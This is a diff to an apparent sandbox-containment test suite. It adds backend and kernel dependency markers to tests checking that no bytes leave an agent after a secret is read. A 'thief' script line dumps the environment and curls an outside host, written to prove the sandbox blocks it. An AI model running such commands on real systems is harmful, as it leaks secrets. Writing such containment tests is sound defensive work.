@@ -4,6 +4,7 @@ import subprocess
 
 from rig.agent import Agent
 from rig.listeners import DatagramListener, Listener
+from rig.marks import depends_on_backend, depends_on_kernel
 from rig.scenario import IN_VM, Scenario
 from rig.service import Service
 from rig.world import ELSEWHERE, HOME, KEY, SIDELIGHT, UID
@@ -32,7 +33,9 @@ print(data[:7].decode())
 """
 
 
+@depends_on_backend
 class Contain(Scenario):
+    @depends_on_kernel
     def test_no_byte_leaves_after_a_secret_is_read(self):
         runs = int(os.environ.get("CONTAIN_RUNS", 1 if IN_VM else 10))
         tries = max(1000 // runs, 4)
@@ -63,6 +66,7 @@ class Contain(Scenario):
             self.script(agent, "thief", f"env > /tmp/all; ! curl -sf {other.url}/after")
         self.assertEqual((b"/before" in other.received, b"/after" in other.received), (True, False))
 
+    @depends_on_kernel
     def test_egress_is_held_to_the_policy_from_the_start(self):
         subprocess.run("ip address replace 10.9.8.7/32 dev lo", shell=True, check=True)
         places = {"outside": ELSEWHERE, "listed": "198.51.100.8", "private": "10.9.8.7", "local": "127.0.0.1"}
